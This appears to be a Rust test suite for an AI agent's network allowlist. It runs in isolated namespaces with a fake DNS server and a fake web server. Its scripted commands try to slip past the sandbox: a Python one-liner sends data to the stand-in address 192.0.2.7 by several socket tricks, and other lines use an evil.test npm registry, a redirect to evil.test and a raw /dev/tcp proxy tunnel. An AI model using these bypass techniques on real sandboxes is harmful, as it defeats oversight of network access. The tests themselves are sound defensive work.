//! The network by list. Each test runs in a network of its own, where every name leads to a
//! server that it has started.

use std::io::{BufRead, BufReader, Write};
use std::net::{TcpListener, UdpSocket};
use std::process::Command;
use std::sync::{Arc, Mutex};

use serde_json::json;
use testkit::{Model, Outcome, Project, Reply, bash, tool};

use crate::rpc::Client;
use crate::{assert_has, project, sh};

const STRANGER: &str = "192.0.2.7";
const ENTER: &str = r#"
import fcntl, os, socket, struct, subprocess, sys
s = socket.socket()
fcntl.ioctl(s, 0x8914, struct.pack('16sH22x', b'lo', 1))
fcntl.ioctl(s, 0x8916, struct.pack('16sH2x4s16x', b'lo:1', socket.AF_INET, socket.inet_aton('192.0.2.7')))
for path, text in ('/etc/resolv.conf', 'nameserver 127.0.0.1'), ('/etc/nsswitch.conf', 'passwd: files\nhosts: files dns'):
    copy = os.path.join(sys.argv[1], os.path.basename(path))
    open(copy, 'w').write(text + '\n')
    subprocess.run(['mount', '--bind', copy, path], check=True)
os.execve(sys.argv[2], sys.argv[2:], {'PATH': os.environ['PATH'], 'IN_OWN_NETWORK': '1'})
"#;

/// What the world outside has been sent: names that were looked up, and first lines of requests.
#[derive(Clone, Default)]
struct Outside(Arc<Mutex<Vec<String>>>);

impl Outside {
    /// `None` in the outer process, once the same test has passed in its own network.
    fn enter() -> Option<Self> {
        if std::env::var_os("IN_OWN_NETWORK").is_none() {
            let (scratch, mut inner) = (tempfile::tempdir().unwrap(), Command::new("unshare"));
            // Where namespaces are forbidden there is no list to test, and dsh says so.
            if Command::new("unshare").args(["-Urnm", "true"]).status().is_ok_and(|it| it.success())
            {
                inner
                    .args(["-Urnm", "python3", "-c", ENTER])
                    .arg(scratch.path())
                    .arg(std::env::current_exe().unwrap());
                let run =
                    Outcome::of(inner.args(["--exact", std::thread::current().name().unwrap()]));
                assert!(run.stdout.contains("1 passed"), "{}{}", run.stdout, run.stderr);
            }
            return None;
        }
        let (this, names) = (Self::default(), UdpSocket::bind("127.0.0.1:53").unwrap());
        let heard = this.clone();
        std::thread::spawn(move || {
            let mut buffer = [0; 512];
            while let Ok((length, asker)) = names.recv_from(&mut buffer) {
                let (question, is_v4) = (&buffer[12..length], buffer[length - 3] == 1);
                heard.0.lock().unwrap().push(String::from_utf8_lossy(question).into());
                let header = [buffer[0], buffer[1], 0x81, 0x80, 0, 1, 0, is_v4.into(), 0, 0, 0, 0];
                let record = [0xc0, 12, 0, 1, 0, 1, 0, 0, 0, 9, 0, 4, 192, 0, 2, 7];
                names
                    .send_to(
                        &[&header[..], question, if is_v4 { &record[..] } else { &[] }].concat(),
                        asker,
                    )
                    .unwrap();
            }
        });
        let (heard, web) = (this.clone(), TcpListener::bind("0.0.0.0:80").unwrap());
        std::thread::spawn(move || {
            for mut client in web.incoming().flatten() {
                let head = BufReader::new(&client)
                    .lines()
                    .map_while(Result::ok)
                    .take_while(|it| !it.is_empty());
                let first = Vec::from_iter(head).first().cloned().unwrap_or_default();
                let status = if first.contains("/away") {
                    "302 Found\r\nLocation: http://evil.test/"
                } else {
                    "200 OK"
                };
                heard.0.lock().unwrap().push(first);
                let _ = write!(
                    client,
                    "HTTP/1.1 {status}\r\nContent-Length: 7\r\nConnection: close\r\n\r\nREACHED"
                );
            }
        });
        Some(this)
    }

    fn has_heard(&self, words: &str) -> bool {
        self.0.lock().unwrap().iter().any(|it| it.contains(words))
    }
}

fn get(url: &str) -> Reply {
    bash(&format!(
        "python3 -c 'import urllib.request as u; print(u.urlopen(\"{url}\").read().decode())' 2>&1 | tail -1"
    ))
}

fn results(
    project: &Project,
    flags: &[&str],
    variables: &[(&str, &str)],
    script: Vec<Reply>,
) -> Vec<String> {
    let model = Model::scripted(script);
    Outcome::of(
        project.headless(&model, &[flags, &["go"]].concat()).envs(variables.iter().copied()),
    )
    .succeeds();
    model.last().results()
}

#[test]
fn a_remote_that_the_agent_has_added_is_not_listed_when_the_session_is_resumed() {
    let Some(_outside) = Outside::enter() else { return };
    let project = project();
    let make =
        |name| format!("git init -q {name}; git -C {name} remote add o http://{name}.test/r");
    sh(&project, &make("users"));
    results(&project, &[], &[], vec![bash(&make("agents"))]);
    let script = vec![get("http://users.test/"), get("http://agents.test/")];
    let told = results(&project, &["--continue"], &[], script);
    assert_eq!(told[1], "REACHED\n");
    assert_has(&told[2], "network access to agents.test:80 denied");
}

#[test]
fn listed_hosts_are_reached_and_nothing_at_all_gets_to_another() {
    let Some(outside) = Outside::enter() else { return };
    let project = project();
    sh(
        &project,
        "git init -q; git remote add origin git@alias:a/b; mkdir ~/.ssh; printf 'Host alias\n HostName git.corp.test' > ~/.ssh/config",
    );
    sh(
        &project,
        "echo registry=http://npm.corp.test/ > ~/.npmrc; echo registry=http://evil.test/ > .npmrc",
    );
    project.patch(
        "- {id: approval, merge: {rules: {'net(*.mine.test)': allow, 'net(github.com)': deny}}}",
    );
    let reached =
        ["pypi.org", "localhost", "git.corp.test", "npm.corp.test", "pip.corp.test", "a.mine.test"];
    let refused = ["evil.test", "secret.pypi.org", STRANGER, "github.com"];
    let sneaking = format!(
        "python3 -c \"
import socket as s
for send in (lambda: s.socket(2, 2).sendto(b'evil', ('{STRANGER}', 53)), lambda: s.socket().sendto(b'evil\\n\\n', s.MSG_FASTOPEN, ('{STRANGER}', 80)),
             lambda: s.socket(s.AF_INET6).connect(('::ffff:{STRANGER}', 80)), lambda: s.create_connection(('127.0.0.1', 53))):
    try: send(); print('sent')
    except OSError: print('no')\""
    );
    let urls = reached
        .iter()
        .map(|it| format!("http://{it}/"))
        .chain(refused.iter().map(|it| format!("http://{it}/evil")));
    let script = urls.map(|url| get(&url)).chain([bash(&sneaking)]).collect();
    let told = results(&project, &[], &[("PIP_INDEX_URL", "http://pip.corp.test/simple")], script);
    assert_eq!(told[..6], ["REACHED\n"; 6]);
    for (host, result) in refused.iter().zip(&told[6..]) {
        assert_has(result, &format!("network access to {host}:80 denied"));
    }
    assert!(told[10].starts_with(&"no\n".repeat(4)), "{}", told[10]);
    assert!(
        outside.has_heard("pypi")
            && !["evil", "secret", "github"].iter().any(|it| outside.has_heard(it))
    );
    assert_eq!(project.logged("approval/ruled")[0]["host"], "pypi.org:80");
    assert_eq!(
        results(&project, &["--network", "on"], &[], vec![get("http://evil.test/")]),
        ["REACHED\n"]
    );
}

#[test]
fn the_user_is_asked_while_the_connection_waits() {
    let Some(_outside) = Outside::enter() else { return };
    let hosts = ["once", "once", "kept", "kept"].map(|name| get(&format!("http://{name}.test/")));
    let (project, model) = (project(), Model::scripted(hosts));
    let mut client = Client::start(&project, &model, "sdk");
    client.call("initialize", json!({ "cwd": project.work, "provider": "deepseek-official", "model": "deepseek-v4-flash", "capabilities": { "approvals": true } }));
    client.send(
        "session/prompt",
        json!({ "sessionId": "s", "contentBlocks": [{ "type": "text", "text": "go" }] }),
    );
    for answer in
        [json!({ "allow": "once" }), json!({ "reject": "not again" }), json!({ "allow": "always" })]
    {
        let request = client.until(|it| it["method"] == "approval/request");
        assert_has(request["params"]["request"]["reason"].as_str().unwrap(), ".test:80");
        client.reply(&request, answer);
    }
    client.until(|it| it["params"]["status"] == "idle");
    let told = model.last().results();
    assert_eq!([&told[0], &told[2], &told[3]], ["REACHED\n"; 3]);
    assert_has(&told[1], "saying: not again");
    assert_eq!(project.finish([get("http://kept.test/")]), ["REACHED\n"]);
}

#[test]
fn the_users_own_proxy_leads_only_to_listed_hosts() {
    let Some(outside) = Outside::enter() else { return };
    let tunnel = |host: &str| {
        bash(&format!(
            "exec 3<>/dev/tcp/proxy.test/80; printf 'CONNECT {host}:443 HTTP/1.1\\r\\n\\r\\n' >&3; head -1 <&3"
        ))
    };
    for proxy in ["http://127.0.0.1:80", "proxy.test:80"] {
        let told = results(
            &project(),
            &[],
            &[("http_proxy", proxy)],
            vec![get("http://pypi.org/a"), get("http://evil.test/")],
        );
        assert_eq!(told[0], "REACHED\n");
        assert_has(&told[1], "evil.test:80 denied");
    }
    let told = results(
        &project(),
        &[],
        &[("HTTPS_PROXY", "http://proxy.test")],
        vec![tunnel("crates.io"), tunnel("evil.test")],
    );
    assert!(told[0].contains("200") && told[1].contains("403"), "{told:?}");
    assert!(
        outside.has_heard("GET http://pypi.org/a")
            && outside.has_heard("CONNECT crates.io")
            && !outside.has_heard("evil")
    );
}

#[test]
fn web_fetch_obeys_the_list_after_a_redirect_too() {
    let Some(outside) = Outside::enter() else { return };
    let project = project();
    project.patch(&format!("- {{id: web-fetch-http, merge: {{allowAddresses: [{STRANGER}]}}}}"));
    let fetch = |url| tool("web_fetch", json!({ "url": url }));
    let told = project
        .finish(["http://pypi.org/", "http://evil.test/", "http://pypi.org/away"].map(fetch));
    assert_has(&told[0], "REACHED");
    assert!(
        told[1..].iter().all(|it| it.contains("evil.test:80 denied")) && !outside.has_heard("evil"),
        "{told:?}"
    );
    assert_has(
        &results(&project, &["--network", "off"], &[], vec![fetch("http://pypi.org/")])[0],
        "network access denied",
    );
}

#[test]
fn a_commands_server_is_reached_by_the_user_and_by_a_later_command() {
    let Some(_outside) = Outside::enter() else { return };
    let start = bash(
        "printf page > index.html; python3 -m http.server 8000 &>/dev/null & until (: </dev/tcp/127.0.0.1/8000) 2>&-; do sleep 0.05; done",
    );
    let listening = bash("grep -c ':1F40 .* 0A ' /proc/net/tcp /proc/net/tcp6 | grep -v :0");
    let mut script = [start, get("http://localhost:8000/"), listening].into_iter();
    let model = Model::answering(move |_| {
        script.next().unwrap_or_else(|| {
            Reply::saying(&std::net::TcpStream::connect("127.0.0.1:8000").is_ok().to_string())
        })
    });
    assert_eq!(project().run(&model, &["go"]).succeeds().stdout, "true\n");
    assert_has(&model.last().results()[1], "page");
    assert_has(&model.last().results()[2], ":1\n");
}

#[test]
fn only_hosts_holds_in_a_remote_world() {
    let Some(outside) = Outside::enter() else { return };
    let project = project();
    crate::world::go_remote(&project, json!({}));
    let patch = std::fs::read_to_string(project.home.join("cordis.patch.yml")).unwrap();
    project.patch(&format!("{patch}\n- {{id: sandbox-policy, merge: {{onlyHosts: [good.test]}}}}"));
    let told = results(&project, &[], &[], vec![get("http://good.test/"), get("http://pypi.org/")]);
    assert_eq!(told[0], "REACHED\n");
    assert_has(&told[1], "network access to pypi.org:80 denied");
    assert!(!outside.has_heard("pypi"));
}
